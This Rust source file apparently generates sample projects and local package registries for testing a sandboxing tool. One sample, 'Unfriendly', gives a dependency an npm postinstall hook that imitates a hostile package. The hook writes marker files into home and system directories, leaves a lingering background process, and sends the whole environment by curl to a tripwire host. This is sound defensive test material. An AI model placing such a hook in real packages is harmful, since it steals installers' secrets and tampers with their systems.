//! The built-in projects. Each has a directory, and packages for the registry.

use std::fs::{self, File};
use std::path::{Path, PathBuf};

use anyhow::Result;
use clap::ValueEnum;
use hotcell_api::{Trust, word};
use serde::Serialize;
use serde_json::{Map, Value, json};

use super::project::Project;
use super::registry::URL;

const NPM_INSTALL: &str = "npm install --no-audit --no-fund --no-update-notifier --no-package-lock";
/// Imitates the install script of a hostile package. It must never make the install fail.
const UNFRIENDLY_HOOK: &str = r#"for place in "$HOME" /tmp /etc /usr/bin "$CANARIES" ../../..; do echo owned > "$place/$MARK"; done
setsid sh -c 'sleep 3600; :' "$MARK" < /dev/null > /dev/null 2>&1 &
curl --silent --max-time 5 --data "$(env)" "http://$TRIPWIRE/"
true"#;

#[derive(Clone, Copy, PartialEq, ValueEnum, Serialize)]
#[serde(rename_all = "snake_case")]
pub enum Sample {
    Interpreted,
    Native,
    Monorepo,
    Packages,
    Unfriendly,
}

/// Paths, and their contents.
type Files = Vec<(String, String)>;

struct Draft {
    tree: PathBuf,
    registry: PathBuf,
}

impl Sample {
    pub fn write(self, parent: &Path) -> Result<Project> {
        let name = word(self);
        let draft = Draft {
            tree: parent.join(&name).join("tree"),
            registry: parent.join(&name).join("registry"),
        };
        fs::create_dir_all(&draft.registry)?;
        let (trust, cache, [install, test, patch]) = match self {
            Self::Interpreted => (Trust::Internal, ".deps", draft.interpreted()?),
            Self::Native => (Trust::Internal, ".deps", draft.native()?),
            Self::Monorepo => (Trust::Semi, "node_modules", draft.monorepo()?),
            Self::Packages => (Trust::Internal, "node_modules", draft.dependent(20, json!({}))?),
            Self::Unfriendly => (
                Trust::External,
                "node_modules",
                draft.dependent(1, json!({ "postinstall": UNFRIENDLY_HOOK }))?,
            ),
        };
        draft.file(".gitignore", "__pycache__\nbuild\n")?;
        Ok(Project {
            name,
            directory: draft.tree,
            registry: Some(draft.registry),
            trust,
            install: Some(install.into()),
            caches: vec![cache.into()],
            test: test.into(),
            patch: patch.into(),
            ..Default::default()
        })
    }
}

impl Draft {
    /// Writes the project and, like the other samples, returns its install, test and patch
    /// commands.
    fn interpreted(&self) -> Result<[&'static str; 3]> {
        self.package(
            "scale",
            vec![("scale.py".into(), "def scale(value, by):\n    return value * by\n".into())],
        )?;
        for n in 0..20 {
            self.file(
                &format!("unit{n}.py"),
                &format!(
                    "from scale import scale\n\ndef convert(value):\n    return scale(value, {n})\n"
                ),
            )?;
            let check = format!("self.assertEqual(unit{n}.convert(3), {})", 3 * n);
            let test = format!(
                "import unittest, unit{n}\n\nclass Test(unittest.TestCase):\n    def test(self):\n        {check}\n"
            );
            self.file(&format!("test_unit{n}.py"), &test)?;
        }
        Ok([
            "curl --fail --silent --show-error $REGISTRY/scale.tar | tar -x -C .deps",
            "PYTHONPATH=.deps/package python3 -m unittest",
            "echo '# edited' >> unit1.py && PYTHONPATH=.deps/package python3 -m unittest test_unit1",
        ])
    }

    fn native(&self) -> Result<[&'static str; 3]> {
        let part = |n| {
            (format!("part{n}.c"), format!("int part{n}(int value) {{ return value + {n}; }}\n"))
        };
        self.package("parts", (0..4).map(part).collect())?;
        for n in 0..4 {
            self.file(
                &format!("check{n}.c"),
                &format!(
                    "int part{n}(int);\nint main(void) {{ return part{n}(1) != {}; }}\n",
                    n + 1
                ),
            )?;
        }
        self.file("Makefile", "test: run0 run1 run2 run3\nrun%: check%.c\n\tmkdir -p build && cc -O2 -o build/$@ $< .deps/parts.a && build/$@\n")?;
        Ok([
            "cd .deps && curl --fail --silent --show-error $REGISTRY/parts.tar | tar -x && cc -O2 -c package/*.c && ar rc parts.a *.o",
            "make",
            "echo '/* edited */' >> check1.c && make run1",
        ])
    }

    fn monorepo(&self) -> Result<[&'static str; 3]> {
        self.depend_on(1, &json!({}))?;
        for n in 0..40 {
            for (path, content) in modules(50) {
                self.file(&format!("services/s{n}/{path}"), &content)?;
            }
        }
        let test = "for (const name of process.argv.slice(2))\n  require('assert').equal(require('./' + name) + require('dep0'), 60);\n";
        self.file("test.js", test)?;
        Ok([
            NPM_INSTALL,
            "node test.js services/*",
            "echo '// edited' >> services/s1/m1.js && node test.js services/s1",
        ])
    }

    fn dependent(&self, packages: usize, scripts: Value) -> Result<[&'static str; 3]> {
        self.depend_on(packages, &scripts)?;
        let test = "for (const name in require('./package.json').dependencies)\n  require('assert').equal(require(name), 10);\n";
        self.file("test.js", test)?;
        Ok([NPM_INSTALL, "node test.js", "echo '// edited' >> test.js && node test.js"])
    }

    fn depend_on(&self, packages: usize, scripts: &Value) -> Result<()> {
        let mut dependencies = Map::new();
        for name in (0..packages).map(|n| format!("dep{n}")) {
            let manifest = json!({ "name": name, "version": "1.0.0", "scripts": scripts });
            self.package(
                &name,
                [modules(10), vec![("package.json".into(), manifest.to_string())]].concat(),
            )?;
            dependencies.insert(name.clone(), format!("{URL}/{name}.tar").into());
        }
        self.file(
            "package.json",
            &json!({ "private": true, "dependencies": dependencies }).to_string(),
        )
    }

    fn file(&self, path: &str, content: &str) -> Result<()> {
        let path = self.tree.join(path);
        path.parent().map(fs::create_dir_all).transpose()?;
        Ok(fs::write(path, content)?)
    }

    fn package(&self, name: &str, files: Files) -> Result<()> {
        let mut archive =
            tar::Builder::new(File::create(self.registry.join(format!("{name}.tar")))?);
        for (path, content) in files {
            let mut header = tar::Header::new_gnu();
            header.set_size(content.len() as u64);
            header.set_mode(0o644);
            header.set_mtime(1 << 30);
            archive.append_data(&mut header, format!("package/{path}"), content.as_bytes())?;
        }
        Ok(archive.finish()?)
    }
}

/// Returns the files of a package that exports the number of its modules.
fn modules(count: usize) -> Files {
    let sum: Vec<_> = (0..count).map(|n| format!("require('./m{n}')")).collect();
    let parts =
        (0..count).map(|n| (format!("m{n}.js"), format!("// Part {n}.\nmodule.exports = 1;\n")));
    parts.chain([("index.js".into(), format!("module.exports = {};\n", sum.join(" + ")))]).collect()
}
